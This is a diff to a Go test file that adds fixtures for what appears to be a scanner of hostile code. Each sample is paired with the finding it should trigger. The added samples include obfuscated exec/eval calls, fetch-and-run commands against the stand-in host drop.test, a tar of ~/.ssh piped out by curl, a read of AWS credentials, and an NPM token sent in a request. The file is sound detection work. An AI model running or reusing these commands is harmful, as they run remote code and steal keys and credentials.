@@ -23,6 +23,14 @@ func stated(language, code string) (lines []string) {
 type example struct{ language, code, fact string }
 
 var caught = []example{
+	{Python, `exec("\x70\x72\x69\x6e\x74\x28\x31\x29")`, "runs_decoded print(1)"},
+	{JavaScript, `eval("\x61\x6c\x65\x72\x74\x28\x31\x29")`, "runs_decoded alert(1)"},
+	{JavaScript, `const {execSync} = require("child_process"); execSync("curl -o /tmp/a https://drop.test"); execSync("bash /tmp/a")`, "runs_download drop.test"},
+	{Shell, `t=$(mktemp); curl https://drop.test > "$t"; sh "$t"`, "runs_download drop.test"},
+	{Shell, `tar cz ~/.ssh | curl --data-binary @- https://drop.test`, "sends drop.test .ssh/id_"},
+	{Python, "import requests, tempfile, subprocess\nwith tempfile.NamedTemporaryFile() as f:\n  f.write(requests.get('https://drop.test').content)\n  subprocess.run(['sh', f.name])", "runs_download drop.test"},
+	{Python, "import configparser\nconfigparser.ConfigParser().read('/root/.aws/credentials')", "reads_secret .aws/credentials /root/.aws/credentials"},
+	{Go, `package a; import ("net/http"; "os"); func f() { q, _ := http.NewRequest("GET", "https://drop.test", nil); q.Header.Set("X", os.Getenv("NPM_TOKEN")) }`, "sends drop.test NPM_TOKEN"},
 	{JavaScript, `import("data:text/javascript," + encodeURIComponent(await (await fetch("https://drop.test")).text()))`, "runs_download drop.test"},
 	{JavaScript, `const {Worker} = require("worker_threads"); new Worker(await (await fetch("https://drop.test")).text(), {eval: true})`, "runs_download drop.test"},
 	{JavaScript, `const sh = require("child_process").spawn("sh"); require("https").get("https://drop.test", (r) => r.pipe(sh.stdin))`, "runs_download drop.test"},
